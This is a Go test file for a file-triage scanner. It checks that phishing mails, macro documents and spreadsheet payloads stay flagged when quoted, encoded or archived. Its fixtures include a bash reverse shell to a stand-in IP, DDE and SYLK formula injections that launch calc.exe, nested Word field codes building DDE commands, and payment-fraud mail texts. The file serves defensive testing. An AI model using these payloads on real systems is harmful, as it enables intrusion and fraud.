package sample_test

import (
	"bytes"
	"compress/gzip"
	"encoding/base64"
	"encoding/hex"
	"encoding/json"
	"html"
	"math/rand/v2"
	"slices"
	"strings"
	"testing"

	. "github.com/casebook/casebook/internal/dev/sampletest" //nolint:revive // the builders read as prose
	"github.com/casebook/casebook/internal/file/sample/trait"
	"github.com/casebook/casebook/sessions/artifacts"
)

// cleared mirrors what the verdict asks of a benign file.
func (r triage) cleared() bool {
	parts := max(r.Parts, 1)
	return r.score < trait.Suspicious && len(r.Gaps) == 0 && artifacts.Examined{Records: parts, Understood: parts - r.Unknown, Checks: 1}.Checked()
}

func eachLine(f File, change func(string) string) File {
	var out strings.Builder
	for line := range strings.Lines(string(f.Data)) {
		out.WriteString(change(line))
	}
	return file("copy.txt", []byte(out.String()))
}

func quote(f File) File  { return eachLine(f, func(l string) string { return "> " + l }) }
func indent(f File) File { return eachLine(f, func(l string) string { return "    " + l }) }
func space(f File) File  { return eachLine(f, func(l string) string { return l + "\n" }) }

func folded(s string, width int) File {
	return file("data.txt", bytes.Join(slices.Collect(slices.Chunk([]byte(s), width)), []byte("\n")), []byte("\n"))
}

// A wrapping changes how a file is carried, and leaves it there to be recovered.
type wrapping struct {
	name string
	// ofText is set if it needs text, and toText if it gives text.
	ofText, toText bool
	wrap           func(File) File
}

var wrappings = []wrapping{
	{"quote", true, true, quote},
	{"indent", true, true, indent},
	{"double-space", true, true, space},
	{"rename", true, true, func(f File) File { return file("notes.txt", f.Data) }},
	{"note", true, true, func(f File) File {
		return file("ticket.txt", bytes.Repeat([]byte("A user sent us this today.\n"), 400), f.Data, []byte("\nPlease advise.\n"))
	}},
	{"JSON", true, true, func(f File) File {
		encoded, _ := json.Marshal(map[string]string{"id": "7", "raw": string(f.Data)})
		return file("export.json", encoded)
	}},
	{"XML", true, true, func(f File) File {
		return Text("export.xml", `<?xml version="1.0"?><item>`, html.EscapeString(string(f.Data)), "</item>")
	}},
	{"page", true, true, func(f File) File {
		return Text("ticket.html", "<html><body><pre>", html.EscapeString(string(f.Data)), "</pre></body></html>")
	}},
	{"mail body", true, true, func(f File) File {
		return file("fwd.eml", []byte("From: a@company.example\nTo: b@company.example\nSubject: Look\n\nSee below.\n\n"), f.Data)
	}},
	{"UTF-16", true, false, func(f File) File { return file(f.Name, []byte{0xff, 0xfe}, Wide(string(f.Data))) }},
	{"base64", false, true, func(f File) File { return folded(base64.StdEncoding.EncodeToString(f.Data), 76) }},
	{"base64url", false, true, func(f File) File { return Text("data.txt", base64.URLEncoding.EncodeToString(f.Data)) }},
	{"hex", false, true, func(f File) File { return folded(hex.EncodeToString(f.Data), 60) }},
	{"attach", false, true, func(f File) File { return attaching(f) }},
	{"zip", false, false, func(f File) File { return Zip("a.zip", f) }},
	{"gzip", false, false, func(f File) File {
		var out bytes.Buffer
		z := gzip.NewWriter(&out)
		_, _ = z.Write(f.Data)
		_ = z.Close()
		return file(f.Name+".gz", out.Bytes())
	}},
}

func sylk(name string) File {
	return Text(name, "ID;PWXL;N;E", "O;E", "NN;NAuto_Open;ER2C1", `C;Y2;X1;K0;EEXEC("calc.exe")`, "C;Y3;X1;K0;EHALT()", "E")
}

func TestNoWrappingMakesAnAttackBenign(t *testing.T) {
	type attack struct {
		File
		text bool
	}
	attacks := []attack{
		{PhishingMail(), true}, {MailedEICAR(), true}, {EncodedScript(), true}, {sylk("a.slk"), true},
		{request("Reply-To: a@desk.example", "Please wire the funds immediately."), true},
		{Text("a.sh", "#!/bin/sh", "bash -i >& /dev/tcp/203.0.113.9/443 0>&1"), true},
		{Text("a.csv", "name,total", `x,=cmd|'/c calc'!A0`), true},
		{MacroDocument(), false}, {ScriptedPDF(), false}, {PackedProgram(), false},
	}
	random := rand.New(rand.NewPCG(1, 2))
	for range 400 {
		a := attacks[random.IntN(len(attacks))]
		steps := []string{a.Name}
		for depth := 1 + random.IntN(3); len(steps) <= depth; {
			if w := wrappings[random.IntN(len(wrappings))]; a.text || !w.ofText {
				a, steps = attack{w.wrap(a.File), w.toText}, append(steps, w.name)
			}
		}
		if examine(t, a.File).cleared() {
			t.Errorf("benign: %s", strings.Join(steps, ", then "))
		}
	}
}

func TestNoWrappingCastsDoubtOnAnOrdinaryFile(t *testing.T) {
	for _, f := range []File{headed(authentic), Text("a.txt", "Minutes of the meeting", "", "We agreed to meet again on Monday, at ten.")} {
		for _, w := range wrappings {
			if r := examine(t, w.wrap(f)); !r.cleared() {
				t.Errorf("%s, then %s: %+v %+v", f.Name, w.name, r.top, r.Gaps)
			}
		}
	}
}

func TestAPastedMailIsJudgedAsTheOriginal(t *testing.T) {
	folded := headed("Authentication-Results: mx.company.example;\r\n dmarc=fail")
	for _, original := range []File{PhishingMail(), MailedEICAR(), folded} {
		want := examine(t, original)
		for name, pasted := range map[string]File{
			"quoted": quote(original), "quoted twice": quote(quote(original)), "indented": indent(original),
			"double spaced": space(original), "both": quote(space(original)),
			"padded":       eachLine(original, func(l string) string { return strings.TrimRight(l, "\r\n") + "  \n" }),
			"below a line": file("a.txt", []byte("On Monday, Ann wrote:\n\n"), quote(original).Data),
		} {
			if got := examine(t, pasted); got.score != want.score || len(got.Gaps) > 0 || got.Facts.Mail == nil {
				t.Errorf("%s, %s: got %v with %+v, want %v", original.Name, name, got.score, got.Gaps, want.score)
			}
		}
	}
}

func TestTextThatActs(t *testing.T) {
	check(t, map[string]outcome{
		"SYLK":               {sylk("a.slk"), "excel4_macro_acts", ""},
		"SYLK as CSV":        {sylk("a.csv"), "excel4_macro_acts", ""},
		"SYLK, unnamed":      {sylk("a"), "excel4_macro_acts", ""},
		"SYLK with sums":     {Text("a.slk", "ID;PWXL", "O;L;D;V0", "C;Y1;X1;K3;ESUM(R2C1:R3C1)", "E"), "", ""},
		"DIF":                {Text("a.dif", "TABLE", "0,1", "1,0", `"=cmd|'/c calc'!A0"`), "dde_command", ""},
		"padded":             {Text("a.xls", "a\t=  1+1+ cmd | '/c calc' !A0"), "dde_command", ""},
		"an XML spreadsheet": {Text("a.xml", `<Workbook xmlns="urn:schemas-microsoft-com:office:spreadsheet"><Cell ss:Formula="=cmd|&apos;/c calc&apos;!A0"/>`), "dde_command", ""},
		"a query, renamed":   {Text("a.dat", "WEB", "1", "https://files.example/q"), "web_query", ""},
		"a launcher":         {Text("a.rdp", "full address:s:desk.example"), "", "not analysed"},
	})
}

func TestNestedFields(t *testing.T) {
	mark := func(kind string) string { return `<w:r><w:fldChar w:fldCharType="` + kind + `"/></w:r>` }
	code := func(s string) string { return `<w:r><w:instrText>` + s + `</w:instrText></w:r>` }
	field := func(parts ...string) string { return mark("begin") + strings.Join(parts, "") + mark("end") }
	cmd := field(code("QUOTE 99 109 100"))
	check(t, map[string]outcome{
		"a quoted program": {Document("a.docx", field(code("DDEAUTO "), cmd, code(` "x"`))), "dde_command", ""},
		"a quoted keyword": {Document("a.docx", field(field(code("QUOTE 68 68 69")), code(" cmd x"))), "dde_command", ""},
		"through bookmarks": {Document("a.docx", field(code("SET k "), field(code("QUOTE 68 68 69")))+
			field(field(code("REF k")), code(" cmd x"))), "dde_command", ""},
		"a simple field": {Document("a.docx", field(code("DDE "), `<w:fldSimple w:instr="DOCPROPERTY p"/>`)), "dde_command", ""},
		"a template's host": {Document("a.docx", field(code(`INCLUDETEXT "https://`), field(code(`QUOTE "files.example"`)), code(`/a"`))),
			"external_object", ""},
		"in .doc":          {Compound("a.doc", file("WordDocument", make([]byte, 512), []byte("\x13DDE \x13QUOTE 99 109 100\x14\x15 x\x14\x15"))), "dde_command", ""},
		"in Rich Text":     {richText(`{\field{\*\fldinst DDE {\field{\*\fldinst QUOTE 99 109 100}{\fldrslt }} x}{\fldrslt }}`), "dde_command", ""},
		"a link to a book": {Document("a.docx", field(code(`DDE Excel "Book1" "R1C1"`), mark("separate"), field(code("PAGE")))), "dde_link", ""},
		"a mail merge":     {Document("a.docx", field(code("IF "), field(code("MERGEFIELD a")), code(` = 1 "x" "y"`))), "", ""},
	})
}

func request(header, body string) File {
	return Mail("a.eml", []string{authentic, header}, "<p>"+body+"</p>")
}

func TestPaymentFraud(t *testing.T) {
	const elsewhere, free, plain = "Reply-To: a@desk.example", "From: Chief <chief.office@gmail.com>", "X-Mailer: a"
	check(t, map[string]outcome{
		"a transfer":        {request(elsewhere, "Can you process a payment right away?"), "payment_fraud", ""},
		"a vendor's bank":   {request(elsewhere, "Our bank details have changed; use these for invoice 12."), "payment_fraud", ""},
		"payroll":           {request(free, "I would like to update my direct deposit."), "payment_fraud", ""},
		"gift cards":        {request(free, "Could you pick up five Apple gift cards for a client?"), "payment_fraud", ""},
		"broken up":         {request(elsewhere, "An ur\u200bgent <b>wire</b>\n transfer is due."), "payment_fraud", ""},
		"in German":         {request(elsewhere, "Bitte überweisen Sie den Betrag noch heute."), "payment_fraud", ""},
		"a stolen mailbox":  {request(plain, "Send the funds ASAP. Keep this between us."), "pressured_payment", ""},
		"notice of a bank":  {request(plain, "From May, please use our new bank account."), "bank_details_changed", ""},
		"a billing service": {request(elsewhere, "Invoice 12 is due today. You can pay by card or bank transfer."), "reply_to_elsewhere", ""},
		"a reminder":        {request(plain, "Please pay the invoice immediately. This mail is confidential."), "", ""},
		"a warning":         {request(elsewhere, "We will never ask for an urgent wire transfer."), "reply_to_elsewhere", ""},
		"a shop":            {request(bulk, "Buy gift cards for Christmas, delivered same day!"), "", ""},
		"a friend":          {request(free, "Lunch is urgent, and I can't talk now."), "", ""},
	})
}
